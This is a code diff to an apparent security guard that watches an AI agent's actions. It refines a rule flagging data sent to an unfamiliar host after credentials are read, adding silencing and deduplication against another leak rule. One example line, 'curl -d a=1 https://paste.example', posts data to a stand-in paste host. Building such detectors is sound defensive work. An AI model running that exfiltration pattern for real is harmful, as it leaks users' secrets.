@@ -4,12 +4,14 @@ import type { GuardHost } from '../../context'
 import { isChange } from '../../file-use'
 import { shownPath } from '../../result-source'
 import { touchedPaths } from '../../touched-paths'
-import { stepsFrom, storyOf, type TrailStep } from '../../trail'
+import { digestOf, stepsFrom, storyOf, type TrailStep } from '../../trail'
 import { risksOfForms, type CommandForm } from '../command-forms'
 import { riskCheck, type Risk, type RiskInput } from '../risk-check'
 import { kindToSend } from '../secret-files/kinds'
 import { givesContent } from '../secret-files/reading'
 import { carriesData, outboundDeeds, posting, remoteContacts, type Deed } from './outbound'
+import { isSilenced, type Silence } from '#shared/detection/leaks/settings'
+import { leaksOfCall } from '../../call-leaks'
 
 const AGENT_SETUP: CommandForm[] = [
   [
@@ -103,6 +105,11 @@ const afterInjection = riskCheck({
   },
 })
 
+const isSilencedStep = ({ type = '', identity, place }: TrailStep, silences: Silence[]) =>
+  silences.some(({ scope, key }) => scope === 'value' && digestOf(key) === identity) ||
+  (identity !== undefined &&
+    isSilenced(silences, { rule: type, place: place ?? null, value: null, fingerprint: null }))
+
 const newHost = riskCheck({
   id: 'new_host_after_credential',
   class: 'sequences',
@@ -127,16 +134,23 @@ const newHost = riskCheck({
       ...after([], 'curl -d a=1 https://paste.example'),
     ],
   },
-  find(input, { session }) {
-    const trail = session.trail()
+  find(input, context) {
+    const { session, leaks } = context
+    const trail = session.trail().filter((step) => !isSilencedStep(step, leaks.settings.silences))
     const steps = stepsFrom(trail, 'credential')
     // Under suspicion, the rule above asks about every host.
     if (steps.length === 0 || stepsFrom(trail, 'injection').length > 0) return []
+    const posts = remoteContacts(input).filter(carriesData)
+    // A credential that is recognised in the call has a rule of its own.
+    const covered = (posts.length > 0 ? leaksOfCall(input, context) : []).flatMap(
+      ({ destinations = [] }) => destinations,
+    )
     const isExpected = (host: string) =>
+      covered.includes(host) ||
       session.knowsHost(input.event.project, host) ||
       steps.some(({ type }) => type !== undefined && isOwnHost(type, host))
-    return remoteContacts(input)
-      .filter((contact) => carriesData(contact) && !(contact.host && isExpected(contact.host)))
+    return posts
+      .filter(({ host }) => !(host && isExpected(host)))
       .map((contact) => told(steps, posting(contact, input.tool)))
   },
 })
